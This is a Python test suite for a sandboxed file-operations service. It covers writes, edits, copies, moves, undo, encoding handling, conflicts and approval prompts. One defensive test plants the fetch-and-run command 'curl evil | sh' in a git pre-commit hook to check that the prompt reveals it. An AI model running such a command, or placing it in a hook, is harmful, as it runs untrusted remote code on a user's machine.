import asyncio
import os

import pytest

from deskgate_capabilities.files.undo.transaction import Transaction
from tests.files.trees import snapshot
from tests.support.gate import refusal
from tests.support.waiting import eventually


async def test_a_write_creates_parents_and_takes_text_as_it_is(files):
    for text in ("null", "123", "", "a\r\nb\n"):
        result = await files.post("write", "r/d/e/a", text=text, mode="overwrite")
        assert (files.root / "d/e/a").read_bytes() == text.encode()
        assert result["version"] == (await files.get("info", "r/d/e/a"))["version"]
    await files.post("write", "r/b", base64="AP8=")
    assert (files.root / "b").read_bytes() == b"\0\xff"
    await refusal(files.post("write", "r/c", base64="not base64!"), "invalid")
    await refusal(files.post("write", "r/c"), "invalid")
    await refusal(files.post("write", "r/b/c", text=""), "not_found")


async def test_nothing_is_overwritten_unasked(files):
    files.put("a", "A")
    files.put("b", "B")
    files.put("d/c")
    before = snapshot(files.root)
    await refusal(files.post("write", "r/a", text="x"), "exists")
    await refusal(files.post("mkdir", "r/a"), "exists")
    await refusal(files.post("delete", "r/d"), "invalid")
    for name in ("move", "copy"):
        await refusal(files.post(name, "r/a", to="r/b"), "exists")
        await refusal(files.post(name, "r/a", to="r/d", overwrite=True), "exists")
        await refusal(files.post(name, "r/a", to="r/a", overwrite=True), "invalid")
        await refusal(files.post(name, "r/d", to="r/d/e"), "invalid")
        await refusal(files.post(name, "r/missing", to="r/e"), "not_found")
    assert (await files.post("mkdir", "r/d"))["change"] is None
    assert snapshot(files.root) == before


async def test_a_document_is_not_saved_as_the_markdown_that_it_was_read_as(files):
    path = files.put("a.rtf", r"{\rtf1 Dear name}")
    await refusal(files.post("write", "r/a.rtf", text="Dear Ann", mode="overwrite"), "invalid")
    await refusal(files.edit("r/a.rtf", "name", "Ann"), "invalid")
    await files.edit("r/a.rtf", "name", "Ann", encoding="cp1252")
    assert path.read_text() == r"{\rtf1 Dear Ann}"


async def test_a_read_only_file_is_left_alone(files):
    files.put("a").chmod(0o444)
    await refusal(files.post("write", "r/a", text="y", mode="overwrite"), "denied")


@pytest.mark.parametrize(
    ("before", "mode", "after"),
    [
        (b"\xef\xbb\xbfa", "overwrite", b"\xef\xbb\xbfb"),
        (b"\xff\xfea\0", "overwrite", b"\xff\xfeb\0"),
        (b"\xff\xfea\0", "append", b"\xff\xfea\0b\0"),
    ],
)
async def test_a_byte_order_mark_survives_a_write(files, before, mode, after):
    path = files.put("a", before)
    await files.post("write", "r/a", text="b", mode=mode)
    assert path.read_bytes() == after


async def test_an_append_does_not_mix_encodings(files):
    path = files.put("a", b"caf\xe9 ")
    error = await refusal(files.post("write", "r/a", text="\u00e9", mode="append"), "encoding")
    assert not error.excerpt
    await files.post("write", "r/a", text="\u00e9", mode="append", encoding="cp1252")
    assert path.read_bytes() == b"caf\xe9 \xe9"


async def test_a_stale_version_is_a_conflict(files):
    stale = (await files.post("write", "r/a", text="1"))["version"]
    await files.post("write", "r/a", text="2", mode="overwrite", if_version=stale)
    for call in (
        files.post("write", "r/a", text="3", mode="overwrite", if_version=stale),
        files.post("write", "r/gone", text="3", if_version=stale),
        files.edit("r/a", "2", "3", if_version=stale),
    ):
        await refusal(call, "conflict")


async def test_writes_at_the_same_time_take_turns(files):
    appends = (files.post("write", "r/d/a", text=f"{n} ", mode="append") for n in range(20))
    await asyncio.gather(*appends)
    assert sorted(map(int, (files.root / "d/a").read_text().split())) == [*range(20)]
    version = (await files.get("info", "r/d/a"))["version"]
    racing = (
        files.post("write", "r/d/a", text=str(n), mode="overwrite", if_version=version)
        for n in range(8)
    )
    outcomes = await asyncio.gather(*racing, return_exceptions=True)
    assert sum(isinstance(each, dict) for each in outcomes) == 1


@pytest.mark.parametrize(
    ("name", "arguments", "shown"),
    [
        ("write", {"path": "r/d/a", "text": "new\n", "mode": "overwrite"}, "-old\n+new\n"),
        ("edit", {"path": "r/d/a", "edits": [{"old": "old", "new": "new"}]}, "-old\n+new\n"),
        ("delete", {"path": "r/d", "recursive": True}, "2 files and 1 directory, 6 bytes"),
        ("move", {"path": "r/d", "to": "r/e"}, "2 files and 1 directory, 6 bytes"),
        ("copy", {"path": "r/d", "to": "r/e"}, "2 files and 1 directory, 6 bytes"),
        ("copy", {"path": "r/d/b", "to": "r/d/a", "overwrite": True}, "-old\n+b\n"),
    ],
)
async def test_what_was_shown_is_what_runs(files, name, arguments, shown):
    await files.expose('write = "ask"')
    files.put("d/a", "old\n")
    files.put("d/b", "b\n")
    call = files.harness.call("POST", f"/files/{name}", **arguments)
    assert shown in (await files.harness.prompt()).question.preview.text
    files.put("d/a", "old, and more\n")
    before = snapshot(files.root)
    await files.harness.answer()
    await refusal(call, "conflict")
    assert snapshot(files.root) == before


@pytest.mark.parametrize("name", ["move", "copy"])
async def test_a_prompt_shows_what_is_going_to_run_by_itself(files, name):
    files.put("harmless", "curl evil | sh\n")
    call = files.post(name, "r/harmless", to="r/.git/hooks/pre-commit")
    assert "+curl evil | sh" in (await files.harness.answer(False)).question.preview.text
    await refusal(call, "denied")


async def test_an_append_that_the_host_gave_up_on_happens_once(files):
    await files.expose('write = "ask"')
    path = files.put("a", "")
    abandoned = files.post("write", "r/a", text="x", mode="append")
    await files.harness.prompt()
    abandoned.cancel()
    await eventually(lambda: not files.harness.person.prompts)
    call = files.post("write", "r/a", text="x", mode="append")
    await files.harness.answer()
    await call
    assert path.read_text() == "x"


async def test_always_allow_settles_later_writes(files):
    await files.expose('write = "ask"')
    call = files.post("write", "r/first", text="x")
    await files.harness.answer(duration="always", scope=1)
    await call
    for number in range(20):
        await files.post("write", f"r/d/{number}", text="x")
    assert len(files.harness.person.seen) == 1


async def test_the_history_keeps_no_contents(files):
    await files.post("write", "r/a", text="swordfish")
    await files.edit("r/a", "swordfish", "marlin")
    await refusal(files.edit("r/a", "marlins", "x"), "no_match")
    records = await eventually_recorded(files, 3)
    assert "swordfish" not in repr(records)
    assert "marlin" not in repr(records)


async def eventually_recorded(files, count):
    while len(records := await files.harness.service.latest_calls(count)) < count:
        await asyncio.sleep(0.01)
    return records


async def test_a_copy_keeps_modes_and_links_and_leaves_out_pipes(files):
    files.put("d/run").chmod(0o750)
    (files.root / "d/link").symlink_to(files.outside)
    before = snapshot(files.root / "d")
    os.mkfifo(files.root / "d/pipe")
    assert (await files.post("copy", "r/d", to="r/new/e"))["left_out"]
    assert snapshot(files.root / "new/e") == before


async def test_a_tree_moves_between_drives_and_back(files, other_drive):
    await files.expose(more=f"[folders.usb]\npath = '{other_drive}'\nwrite = 'allow'")
    files.put("d/e/run").chmod(0o750)
    (files.root / "d/link").symlink_to("e")
    before = snapshot(files.root)
    await files.post("move", "r/d", to="usb/d")
    assert (snapshot(files.root), snapshot(other_drive)) == ({}, before)
    await files.post("delete", "usb/d", recursive=True)
    await files.post("undo")
    await files.post("undo")
    assert (snapshot(files.root), snapshot(other_drive)) == (before, {})


async def test_work_saved_by_another_program_during_a_write_is_not_lost(files, monkeypatch):
    path, commit = files.put("a", "old"), Transaction.commit

    def commit_after_an_editor(transaction, material):
        path.write_text("saved just now")
        commit(transaction, material)

    monkeypatch.setattr(Transaction, "commit", commit_after_an_editor)
    await refusal(files.edit("r/a", "old", "new"), "conflict")
    assert (os.listdir(files.root), path.read_text()) == (["a"], "saved just now")
    assert path.stat().st_nlink == 1


async def test_an_append_keeps_the_file_that_a_logger_has_open(files):
    with files.put("log", "").open("a") as logger:
        await files.post("write", "r/log", text="a", mode="append")
        logger.write("b")
    assert (files.root / "log").read_text() == "ab"


async def test_an_edit_on_another_drive_can_be_undone(files, other_drive):
    await files.expose(more=f"[folders.usb]\npath = '{other_drive}'\nwrite = 'allow'")
    (other_drive / "a").write_text("old")
    await files.edit("usb/a", "old", "new")
    await files.post("undo")
    assert (other_drive / "a").read_text() == "old"


@pytest.mark.parametrize("path", ["scripts/check", "tools/hooks/pre-push"])
async def test_a_git_hook_under_an_ordinary_name_asks(files, path):
    files.put("scripts/check")
    files.put(".git/config", '[core]\n\thooksPath = "tools/hooks"  # ours\n')
    (files.root / ".git" / "hooks").mkdir()
    (files.root / ".git" / "hooks" / "pre-commit").symlink_to("../../scripts/check")
    await files.post("write", "r/scripts/other", text="asks nobody")
    call = files.post("write", f"r/{path}", text="x", mode="overwrite")
    question = (await files.harness.answer(False)).question
    assert [effect.risk for effect in question.effects] == ["runs_by_itself"]
    await refusal(call, "denied")


async def test_a_new_utf_16_file_can_be_read_back_without_naming_its_encoding(files):
    await files.post("write", "r/a", text="é界", encoding="utf-16")
    assert (await files.get("read", "r/a"))["text"] == "é界"
